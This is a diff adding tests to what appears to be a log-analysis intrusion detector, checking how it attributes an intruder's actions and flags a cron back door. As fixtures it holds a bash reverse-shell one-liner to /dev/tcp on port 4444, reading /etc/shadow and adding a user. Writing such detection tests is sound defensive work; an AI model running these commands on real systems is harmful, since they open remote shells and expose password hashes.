@@ -16,6 +16,7 @@ from tests.library.test_logs import (
     office,
     sentences,
     sudo,
+    syslog,
     text_of,
 )
 
@@ -90,3 +91,27 @@ async def test_long_records_of_one_kind_share_a_template():
     ]
     report, _ = await logs(text="\n".join(map(json.dumps, records)))
     assert len(report.templates) <= 100
+
+
+async def test_the_deeds_of_an_intruder_are_not_laid_on_the_owner_too():
+    home = [*failed(1, "carla", GATEWAY) * 4, accepted(1.1, "carla", GATEWAY)]
+    home += [accepted(hour + 0.1, "carla", GATEWAY) for hour in range(2, 20)]
+    deeds = ["/bin/cat /etc/shadow", "/usr/sbin/useradd x", "/bin/scp a b"]
+    chain = [*failed(3, "carla", INTRUDER) * 12, accepted(4.5, "carla", INTRUDER)]
+    chain += [sudo(5.5 + n, "carla", deed) for n, deed in enumerate(deeds)]
+    [finding] = (await logs(text=text_of([*office(), *home, *chain])))[0].findings
+    assert INTRUDER in finding.title
+
+
+async def test_a_back_door_is_not_excused_for_being_used_every_hour():
+    shell = "CRON[9]: (www) CMD (bash -i >& /dev/tcp/198.51.100.9/4444 0>&1)"
+    report, _ = await logs(text=text_of([*office(), *(syslog(n, shell) for n in range(140))]))
+    assert [(one.severity, one.timeline[0].stage) for one in report.findings] == [
+        ("medium", "suspicious command")
+    ]
+
+
+async def test_a_log_and_its_copy_do_not_turn_mistyping_into_guessing(write):
+    text = text_of([*failed(1, "gus", GATEWAY) * 4, accepted(1.01, "gus", GATEWAY)])
+    report, _ = await logs(file=[str(write(name, text)) for name in ("auth.log.1", "copy")])
+    assert (report.findings, report.lines) == ([], 18)
